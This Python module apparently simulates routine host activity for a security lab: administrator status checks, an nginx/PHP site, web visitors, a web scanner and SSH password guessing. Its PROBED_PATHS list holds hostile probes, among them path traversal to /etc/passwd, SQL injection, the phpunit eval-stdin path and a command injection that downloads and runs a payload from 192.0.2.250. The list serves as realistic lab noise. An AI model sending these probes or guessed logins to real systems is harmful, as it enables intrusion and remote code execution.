"""The ordinary life of a host, which stories share: administrators' rounds, visitors and scanners."""

from shlex import quote

from lab.host import Host, Login

BROWSER = "Mozilla/5.0 (Windows NT 10.0; Win64; x64; rv:140.0) Gecko/20100101 Firefox/140.0"

ROUNDS = [
    "uptime",
    "w",
    "df -h",
    "free -m",
    "last -n 10",
    "ls -l /var/log",
    "systemctl --failed",
    "sudo ss -tlnp",
    "ps aux --sort=-%mem | head",
    "sudo journalctl -p err -n 20 --no-pager",
    "sudo du -sh /var/log /var/backups",
    "ip -br address",
    "sudo dmesg | tail -5",
]
GUESSED_NAMES = ["admin", "ubuntu", "test", "oracle", "pi", "root", "postgres", "user", "ftpuser"]
PROBED_PATHS = [
    "/.env",
    "/.git/config",
    "/wp-login.php",
    "/phpmyadmin/index.php",
    "/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php",
    "/cgi-bin/luci",
    "/actuator/health",
    "/backup.zip",
    "/index.php?page=../../../../etc/passwd",
    "/index.php?id=1%27%20UNION%20SELECT%20NULL--%20-",
    "/shell?cd+/tmp;wget+http://192.0.2.250/a;sh+a",
]


def php_site(host: Host, root: str, title: str) -> None:
    """Has nginx and PHP serve a folder, with a front page."""
    host.write(
        "/etc/nginx/sites-available/default",
        f"""
        server {{
            listen 80 default_server;
            root {root};
            index index.php;
            location / {{ try_files $uri $uri/ =404; }}
            location ~ \\.php$ {{
                include snippets/fastcgi-php.conf;
                fastcgi_pass unix:/run/php/php8.2-fpm.sock;
            }}
        }}
        """,
    )
    host.write(f"{root}/index.php", f"<h1>{title}</h1>\n<footer>&copy; <?= date('Y') ?></footer>\n")
    host.write(f"{root}/site.css", "body { font-family: sans-serif; margin: 2em }\n")


def rounds(host: Host, login: Login, work: str = "") -> None:
    """An administrator logs in, looks at a few things, and does the day's work."""
    with host.session(login) as shell:
        shell.run("\n".join(host.random.sample(ROUNDS, 3)))
        shell.run(work)


def request(host: Host, address: str, path: str, *options: str, agent: str = BROWSER) -> str:
    """Requests a page of the host with curl, and returns its body."""
    words = " ".join(quote(option) for option in options)
    body = host.remote(address, f"curl -sS --max-time 120 -A {quote(agent)} {words} $HOST{quote(path)}")
    host.pause(host.random.uniform(4, 20))
    return body


def visit(host: Host, address: str, *paths: str, agent: str = BROWSER) -> None:
    addresses = " ".join(f"$HOST{quote(path)}" for path in paths)
    host.remote(address, f"curl -sS --path-as-is -A {quote(agent)} {addresses} > /dev/null")
    host.pause(host.random.uniform(10, 90))


def visitors(host: Host, *paths: str, network: str = "198.51.100") -> None:
    """A few people load the front page and some of the others."""
    for _ in range(3):
        address = f"{network}.{host.random.randint(100, 140)}"
        visit(host, address, "/", "/site.css", *host.random.sample(paths, min(2, len(paths))))


def web_scan(host: Host, address: str) -> None:
    visit(host, address, *host.random.sample(PROBED_PATHS, 8), agent="Mozilla/5.0 zgrab/0.x")


def failed_logins(host: Host, address: str, *accounts: str) -> None:
    """Tries a wrong password for each account."""
    tries = "\n".join(f"ssh -n -l {account} host true &" for account in accounts)
    host.client(Login("root", address, "123456"), f"{tries}\nwait")
    host.pause(host.random.uniform(2, 6))


def ssh_scan(host: Host, address: str) -> None:
    failed_logins(host, address, *host.random.sample(GUESSED_NAMES, 3))
